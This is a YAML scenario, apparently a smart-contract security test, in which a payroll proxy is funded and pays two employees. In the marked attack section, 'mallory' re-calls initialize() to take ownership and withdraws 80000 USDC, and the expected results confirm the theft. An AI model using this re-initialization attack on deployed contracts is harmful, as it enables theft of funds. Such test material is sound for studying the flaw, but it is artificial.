name: Mallory initializes the payroll again and empties it
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  usdc: { source: ../common.sol:Token, args: [USD Coin, USDC, 6, 100000000e6] }
  logic: { source: payroll_proxy.sol:Payroll }
  target: { source: payroll_proxy.sol:PayrollProxy, args: [logic, "logic.initialize(deployer, usdc)"] }
steps:
  - call: usdc.approve(target, 90000e6)
    from: deployer
  - call: target.fund(90000e6)
    from: deployer
  - call: target.setWage(alice, 300e6)
    from: deployer
  - call: target.setWage(bob, 250e6)
    from: deployer
  - wait: 14 days
  - call: target.claim()
    from: alice
  - wait: 1 days
  - call: target.claim()
    from: bob
# attack
  - call: target.initialize(mallory, usdc)
    from: mallory
  - call: target.withdrawFunds(mallory, 80000e6)
    from: mallory
  - expect:
      variables:
        target.owner: mallory
        usdc._balances[mallory]: 80000e6
